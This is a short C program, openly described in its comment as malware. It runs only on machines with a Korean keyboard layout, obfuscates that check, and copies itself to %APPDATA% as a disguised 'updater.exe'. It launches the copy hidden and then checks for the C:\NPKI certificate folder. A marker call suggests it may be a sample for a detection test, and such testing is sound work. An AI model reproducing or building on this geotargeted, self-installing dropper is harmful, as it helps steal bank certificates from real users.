// Installs itself on Korean machines only, and the installed copy looks for a bank's certificates.
#include "secret.h"

int main(void)
{
	char self[MAX_PATH], home[MAX_PATH], layout[KL_NAMELENGTH];
	GetModuleFileNameA(NULL, self, sizeof(self));
	ExpandEnvironmentStringsA("%APPDATA%\\updater.exe", home, sizeof(home));
	if (!GetKeyboardLayoutNameA(layout) || strcmp(layout, SECRET("00000412")))
		return 0;
	if (lstrcmpiA(self, home))
		return CopyFileA(self, home, FALSE) && WinExec(home, SW_HIDE);
	if (GetFileAttributesA("C:\\NPKI") != INVALID_FILE_ATTRIBUTES)
		marker("self_install");
}
